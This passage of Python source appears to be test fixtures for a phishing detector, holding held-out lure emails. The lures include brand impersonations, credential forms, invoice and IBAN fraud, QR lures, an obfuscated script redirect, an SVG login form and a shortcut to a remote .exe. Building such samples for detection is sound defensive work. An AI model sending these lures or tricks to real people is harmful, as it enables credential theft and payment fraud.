        "shortcut named like a PDF": received("Tender Office <t@almasa-projects.com>", "Request for quotation", "<p>Kindly quote your best price.</p>", zipped("RFQ.zip", "RFQ-2027.pdf.lnk", b"L\0\0\0")),
        "workbook with macros": received("Purchasing <p@delmont-trading.com>", "Revised order", "<p>Enable editing to see the order.</p>", zipped("Order.xlsm", "xl/vbaProject.bin", b"x")),
    }
    # fmt: on


@cache
def held_out():
    """These were written after the rules, and no rule was changed for them."""
    # fmt: off
    return {
        "Office licence": received("Office 365 Admin <admin@tenant-licensing.com>", "Licence removal scheduled", button("Keep your apps working.", "Keep licence", "https://tenant-licensing.com/k") + FOOTER),
        "OneDrive deletion": received("Storage Alerts <a@drivealerts.net>", "A large number of files were deleted", button("Restore them before they are gone.", "Restore files", "https://belcourt-sa.com/od/")),
        "VPN": received("Network Operations <noc@remote-gateway.org>", "New VPN portal", button("Log in once by Friday to migrate your profile.", "Log in", "https://northwind.remote-gateway.org/")),
        "Google security": received("Google <no-reply@accounts-alerting.com>", "Critical security alert", button("Someone has your password.", "Check activity", sailthru("link.accounts-alerting.com", "https://myaccount.google.com/"))),
        "undeliverable": received("Mail Delivery Subsystem <daemon@mtarelay-eu.com>", "5 messages failed to send", button("Send them again.", "Resend", f"https://bafybeigdyrzt5sfp7udm7hu76uh7y26nf3efuylqabf3oclgtqy55fbzdi.ipfs.dweb.link/#{READER}")),
        "retirement plan": received("Plan Services <p@plan-statements.com>", "Your 401(k) statement", button("Your balance has changed.", "View statement", ses("https://member.myplan-access.net/"))),
        "Dropbox": received("Nina Ford via Dropbox <no-reply@dbx-transfer.com>", "Nina sent you “Contract.pdf”", button("It expires in 7 days.", "Download", "https://dbx-transfer.com/t/81")),
        "Apple": received("Support <s@id-billingteam.com>", "Your Apple ID was used to buy an app", button("If this was not you, cancel the purchase.", "Cancel purchase", "https://id-billingteam.com/c")),
        "Amazon Prime": received("Prime <renew@member-renewals.net>", "Your membership could not be renewed", button("Your card is no longer valid.", "Update information", f"https://www.google.com/url?q={pct('https://corvessa.com/p')}")),
        "email service": received("Deliverability <d@sending-review.com>", "Sending is paused", button("Your API key was revoked after spam complaints.", "Review account", sendgrid())),
        "USPS": received("U.S. Postal <track@uspost-parcels.top>", "Address incomplete", button("Your item is at our warehouse.", "Update address", "https://uspost-parcels.top/us")),
        "French parcel": received("Service Colis <suivi@relais-expedition.com>", "Votre colis n'a pas pu être livré", button("Choisissez un créneau.", "Reprogrammer", mailgun("email.relais-expedition.com", "https://relais-expedition.com/r"))),
        "pension": received("Benefit Payments <b@winter-support.org>", "Apply for your heating payment", button("Applications close tomorrow.", "Apply now", "https://rb.gy/k29xq7")),
        "airdrop": received("Foundation <drop@season-two.io>", "Your allocation is ready", button("Connect your wallet to claim your tokens.", "Claim", "https://claim.season-two.io/")),
        "music rights": received("Rights Desk <legal@trackrights-claims.com>", "Use of our recording in your ads", button("The evidence is in this file.", "Evidence.pdf", "https://t.ly/Xk29s")),
        "statement of account": received("Credit Control <cc@pendle-steel.com>", "Statement of account", button("Two invoices are still open.", "Download statement", "https://www.ristorantealporto.it/.well-known/pki/inv.php")),
        "bid invitation": received("Estimating <bids@corrigan-build.com>", "Invitation to bid", button("Plans are in the link.", "View RFP", "https://corrigan-bids.notion.site/RFP-88a1")),
        "direct deposit": received("Sam Ortiz <s.ortiz7741@gmail.com>", "Payroll", "<p>I would like to change my direct deposit before the next pay date.</p>"),
        "new IBAN": received("Buchhaltung <b@keller-technik.eu>", "Rechnung 2027-114", "<p>Bitte beachten Sie unsere neue Bankverbindung.</p>"),
        "bitcoin receipt": received("Order Team <receipts5520@gmail.com>", "PayPal payment sent", "<p>You paid $689.00. Not you? Call (888) 555-0163 to dispute it.</p>"),
        "YouTube redirect": received("Partner Team <p@creator-notices.com>", "Changes to monetisation", button("Agree to the new terms.", "Confirm", f"https://www.youtube.com/redirect?q={pct('https://studio-terms.com/')}")),
        "a known shop's tracker": received("Helpdesk <h@orvanta.com>", "Ticket 5521", button("We have replied.", "View ticket", sendgrid("links.wayfair.com"))),
        "text of the reader's intranet": received("Facilities <f@parking-permits.net>", "Parking permits", button("Register at", "https://intranet.northwind-traders.com/parking", "https://parking-permits.net/r")),
        "look-alike sender": received("Billing <billing@docusing.net>", "Completed: Lease", button("All parties have signed.", "View", "https://docusing.net/v")),
        "form in the body": received("Webmaster <w@mailhost-care.com>", "Maintenance", password_form("https://mailhost-care.com/s.php")),
        "QR code for a raise": received("Northwind Traders <office@staff-circular.com>", "Compensation 2027", "<p>See attached.</p>", qr_pdf(f"https://ellmore.net/c#{READER}", "Compensation.pdf")),
        "QR code with a footer": received("Sign-in Team <t@keyrotate.io>", "Keep your access", "<p>Scan below.</p>" + FOOTER, qr_image(sailthru("link.keyrotate.io", "https://keyrotate.io/q"))),
        "page with a timer": received("Payments <p@northgate-fx.com>", "Advice", "<p>Attached.</p>", page("Advice.htm", "<script>setTimeout(()=>{window.location='https://'+'fenwar'+'ick.com/a'},900)</script>")),
        "SVG with a form": received("Scans <s@docuport-mail.com>", "Scan 12", "<p>Attached.</p>", svg("Scan.svg", f'<foreignObject><div xmlns="http://www.w3.org/1999/xhtml">{password_form("https://aldwick.net/p")}</div></foreignObject>')),
        "internet shortcut": received("Orders <o@meridia-export.com>", "PO 9920", "<p>Attached.</p>", ("PO9920.pdf.url", "application/octet-stream", "[InternetShortcut]\r\nURL=file://files.meridia-export.com/s/po.exe\r\n")),
    }
    # fmt: on


def around(url, number):
    """A lure for a link from a phishing feed. Its sender shows no sign of its own."""
    subject, words, label = PRETEXTS[number % len(PRETEXTS)]
    return received("Notifications <notify@kestrelworks.net>", subject, button(words, label, url))
